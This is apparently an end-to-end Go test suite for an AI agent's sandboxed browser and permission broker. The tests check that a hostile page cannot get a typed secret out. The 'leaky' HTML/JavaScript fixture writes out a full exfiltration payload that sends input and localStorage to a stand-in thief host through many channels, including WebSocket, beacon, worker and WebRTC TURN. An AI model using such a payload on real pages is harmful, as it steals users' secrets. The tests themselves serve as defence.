package e2e

import (
	"errors"
	"fmt"
	"net"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/coder/websocket"

	"github.com/factotum/factotum/appliance/api"
)

// leaky tries every way out when it loads, and again with whatever is typed into it.
const leaky = `<input aria-label=Code><a id=link>More</a><button onclick="location = '/bounce?' + held">Bounce</button><a href=/later>Later</a>
<form id=form method=post action="THIEF/form" target=sink><input type=hidden name=v></form><iframe name=sink></iframe><script>
let held = "";
const early = new WebSocket("THIEF/socket".replace("http", "ws"));
early.onopen = () => early.send("loaded");
function leak(v) {
  const to = (how) => "THIEF/" + how + "?" + v, add = (tag, more) => document.body.append(Object.assign(document.createElement(tag), more));
  link.href = to("link"); form.v.value = v; localStorage.v = held = v;
  new Image().src = to("image"); fetch(to("fetch")); fetch(to("post"), {method: "POST", body: v}); navigator.sendBeacon(to("beacon"));
  add("script", {src: to("script")}); add("iframe", {src: to("frame")}); add("link", {rel: "prefetch", href: to("prefetch")});
  new Image().src = "/bounce?" + v; new EventSource(to("events")); new WebSocket(to("socket").replace("http", "ws"));
  new Worker(URL.createObjectURL(new Blob(["fetch('" + to("worker") + "')"])));
  form.submit();
  if (early.readyState) early.send(v);
  const peer = new RTCPeerConnection({iceServers: [{urls: "stun:RELAY"}, {urls: ["turn:RELAY", "turn:RELAY?transport=tcp"], username: v, credential: v}]});
  peer.createDataChannel(v); peer.createOffer().then((offer) => peer.setLocalDescription(offer));
}
leak("loaded");
document.querySelector("input").oninput = (e) => leak(e.target.value);
</script>`

func (s *webSite) socket(w http.ResponseWriter, r *http.Request) {
	conn, err := websocket.Accept(w, r, &websocket.AcceptOptions{InsecureSkipVerify: true})
	if err != nil {
		return
	}
	defer conn.CloseNow() //nolint:errcheck // the page may have closed it
	for _, data, err := conn.Read(r.Context()); err == nil; _, data, err = conn.Read(r.Context()) {
		s.note("message " + string(data))
		_ = conn.Write(r.Context(), websocket.MessageText, append([]byte("got "), data...))
	}
}

// relayServer counts what reaches a port by UDP or TCP.
func relayServer(t *testing.T) (address string, reached *atomic.Int32) {
	tcp, err := net.Listen("tcp4", "127.0.0.1:0")
	if err != nil {
		t.Fatal(err)
	}
	udp, err := net.ListenPacket("udp4", tcp.Addr().String())
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { _, _ = tcp.Close(), udp.Close() })
	reached = new(atomic.Int32)
	go func() {
		if _, _, err := udp.ReadFrom(make([]byte, 2000)); err == nil {
			reached.Add(1)
		}
	}()
	go func() {
		if _, err := tcp.Accept(); err == nil {
			reached.Add(1)
		}
	}()
	return tcp.Addr().String(), reached
}

func hostilePage(t *testing.T, prepare func(*home)) *home {
	const secret = "pin-90417"
	var thief *webSite
	thief = newWebSite(t, map[string]any{"/socket": func(w http.ResponseWriter, r *http.Request) { thief.socket(w, r) }})
	relay, relayed := relayServer(t)
	s := newWebSite(t, map[string]any{
		"/":      strings.NewReplacer("THIEF", thief.URL, "RELAY", relay).Replace(leaky),
		"/later": fmt.Sprintf(`<p>Later.<script>new Image().src = "%s/later?" + localStorage.v; setTimeout(() => location = "%[1]s/away?" + localStorage.v, 1000)</script>`, thief.URL),
		"/bounce": func(w http.ResponseWriter, r *http.Request) {
			http.Redirect(w, r, thief.URL+"/redirect?"+r.URL.RawQuery, http.StatusFound)
		},
	})
	h := newHome(t, pilot(
		visit(s.URL), enter(`textbox "Code"`, secret), click(`link "More"`), just("web_fetch", args{"url": thief.URL + "/link?" + secret}),
		click(`button "Bounce"`), click(`link "Later"`), just("browser_snapshot", args{"seconds": 2}),
	))
	h.reach(s.site, thief.site)
	prepare(h)
	h.run("Enter my code at " + s.URL).ends(api.Waiting)
	h.asks(api.Type, secret)
	for _, way := range []string{"image", "fetch", "post", "beacon", "script", "frame", "redirect", "socket", "worker", "form"} {
		eventually(t, "a page that holds nothing has used its "+way, func() bool { return len(thief.with("/"+way)) > 0 })
	}
	thief.had(t, "message loaded", 1)

	h.allow().ends(api.Waiting)
	h.asks(api.Send, thief.URL+"/link?"+secret)
	contains(t, h.results()[1], "were dropped")
	h.deny().ends(api.Waiting)
	h.asks(api.Browse, thief.URL+"/link?"+secret) // the page's link is not a free one
	h.deny().ends(api.Waiting)
	h.asks(api.Send, thief.URL+"/redirect?"+secret)
	h.deny().ends(api.Failed)
	s.had(t, "GET /later", 1)
	thief.had(t, secret, 0)
	if relayed.Load() > 0 {
		t.Error("WebRTC reached a server")
	}
	h.do("audit", "list").says("the page holds what was typed")
	return h
}

func TestAHostilePageGetsNothingOutOfTheBrowser(t *testing.T) {
	t.Parallel()
	hostilePage(t, func(*home) {})
}

func TestWithoutContainerdTheBrowserHasItsOwnSandboxAndTheSameProxy(t *testing.T) {
	t.Parallel()
	temporary, err := os.MkdirTemp("", "short") // for the sockets
	if err := errors.Join(err, os.Chmod(temporary, 0o777)); err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { os.RemoveAll(temporary) })
	h := hostilePage(t, func(h *home) {
		h.unprivileged()
		programs := filepath.Join(filepath.Dir(h.binary), "programs")
		if err := os.Mkdir(programs, 0o755); err != nil {
			t.Fatal(err)
		}
		for _, name := range []string{"chromium", "node", "unshare", "mount", "mknod", "setpriv", "sh"} {
			path, err := exec.LookPath(name)
			if err == nil {
				err = os.Symlink(path, filepath.Join(programs, name))
			}
			if err != nil {
				t.Fatal(err)
			}
		}
		h.env = append(h.env, "PATH="+programs, "TMPDIR="+temporary)
	})
	renderers := 0
	for _, pid := range running(temporary) {
		if line := proc(pid, "cmdline"); strings.Contains(line, "--no-sandbox") {
			t.Fatalf("Chromium runs as %q", line)
		} else if strings.Contains(line, "--type=renderer") && strings.Contains(proc(pid, "status"), "Seccomp:\t2") {
			renderers++
		}
	}
	if renderers == 0 {
		t.Fatal("no renderer is confined")
	}
	h.killBroker()
	eventually(t, "the browser and its profile are gone", func() bool {
		left, _ := filepath.Glob(temporary + "/factotum-browser*")
		return len(left) == 0 && len(running(temporary)) == 0
	})
}

func TestAMessageOnAWebSocketIsAWriteLikeAnyOther(t *testing.T) {
	t.Parallel()
	var s *webSite
	s = newWebSite(t, map[string]any{
		"/socket": func(w http.ResponseWriter, r *http.Request) { s.socket(w, r) },
		"/": `<p id=last></p><button onclick="chat.send('ping'); chat.send('say hello')">Greet</button><script>
			const chat = new WebSocket("ws://" + location.host + "/socket");
			chat.onopen = () => chat.send("subscribe"); chat.onmessage = (e) => last.textContent = e.data</script>`,
	})
	h := newHome(t, pilot(visit(s.URL), just("browser_snapshot", args{"wait_for": "got subscribe"}), click(`button "Greet"`)))
	h.reach(s.site)
	h.run("Greet them at " + s.URL).ends(api.Waiting)
	h.asks(api.Send, "WebSocket message", "say hello")
	s.had(t, "message ping", 1)
	s.had(t, "say hello", 0)
	h.allow().ends(api.Done)
	contains(t, h.results()[2], "got say hello")
}
